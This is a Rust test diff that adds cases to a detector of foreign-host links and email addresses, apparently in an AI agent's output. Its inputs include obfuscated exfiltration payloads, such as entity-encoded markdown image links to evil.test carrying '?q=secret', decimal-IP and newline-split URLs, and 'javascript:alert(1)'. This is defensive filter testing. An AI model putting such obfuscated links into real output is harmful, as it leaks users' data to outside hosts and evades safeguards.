@@ -254,6 +254,15 @@ fn no_spelling_of_a_foreign_link_passes() {
         "good.test,evil.test",
         "https://good.test/go?to=https://evil.test",
         "javascript:alert(1)",
+        "![a][1]\n\n[1]: https&#58;&#47;&#47;evil&#46;test?q=secret",
+        "![a]( https&colon;&sol;&sol;evil&period;test)",
+        "<img src=https&#x3a&#X2F&#0000047localhost>",
+        r"[1]: http\:2130706433",
+        r"see evil\.test/secret",
+        "<img SRC = 'ht\ntps:\n/\n/evil\n.\ntest'>",
+        "<img src=ht&Tab;tp&#9;:2130706433>",
+        "href=\" <a href=\"https://good.test @2130706433\">",
+        r"[1]: <https://good.test \> @2130706433>",
     ] {
         let call = call(&json!({ "v": text }).to_string());
         let found = Mention::Link.find(text);
@@ -275,6 +284,8 @@ fn ordinary_text_and_permitted_links_pass() {
         "你好。世界。请看https://good.test/x，see...https://good.test",
         "Good.Test, https://good.test/a_(b)?c=d.html#e! (good.test/x). \"good.test\"",
         "[the page](https://good.test/x), <https://good.test|here> and **good.test**",
+        r"It&#39;s done\. R&D &#x2014; &#; &#99999999999; Bye.&nbsp;Ann",
+        "<a href=\"https://good.test/a b?c=1&amp;d&#61;2\" title=\"Done. Next\">Go. Now</a>",
     ];
     let cases = texts.map(|text| (text, T));
     check_texts("every_link.host = 'good.test'", PathFacts::NONE, &cases);
@@ -285,15 +296,33 @@ fn ordinary_text_and_permitted_links_pass() {
 fn a_link_is_found_at_the_end_of_any_long_run() {
     for unit in [
         ".", "。", "/", "a.bc+", "a@", "a@b.cd", "a.bc/x)", "](", "(", "a:", "1.", "a_", "'a ",
+        "src=", "src='", "](<", "&#1",
     ] {
         let text = format!("{} evil.test", unit.repeat(20_000));
-        assert_eq!(
-            Mention::Link.find(&text).last().unwrap(),
-            "https://evil.test"
-        );
+        let found = Mention::Link.find(&text);
+        assert!(found.contains(&"https://evil.test".into()), "{unit}");
         assert!(spoken(&text.into()).contains("eviltest"));
     }
     assert!(Mention::Link.find(&"/".repeat(1 << 20)).is_empty());
+}
+
+#[test]
+fn all_that_a_source_takes_from_the_agents_own_text_is_an_echo() {
+    for (lines, text) in [
+        ("fields = ['payee']", r#"{"payee": "\u0047B29NWBK6016"}"#),
+        ("fields = ['id']", r#"[{"id": 13}]"#),
+        (
+            "fields = ['.']\ntake = ['identifiers']",
+            "see key=a1.txt now",
+        ),
+    ] {
+        let said = spoken(&json!({ "content": text }));
+        let taken = source(&format!("tool = 'read'\n{lines}")).in_result(&text.into());
+        assert!(!taken.is_empty(), "{text}");
+        for value in taken {
+            assert!(said.contains(&echo_form(&value)), "{value} in {text}");
+        }
+    }
 }
 
 #[test]
@@ -307,6 +336,7 @@ fn every_address_in_a_text_is_tested() {
         ("ann@good.test,eve@evil.test", F),
         ("(eve@evil.test).", F),
         ("eve@good.test.evil.test", F),
+        ("eve&#64;evil&period;test", F),
         ("eve＠evil.test", U),
         ("\"a b\"@evil.test", U),
         ("eve%evil.test@good.test", U),
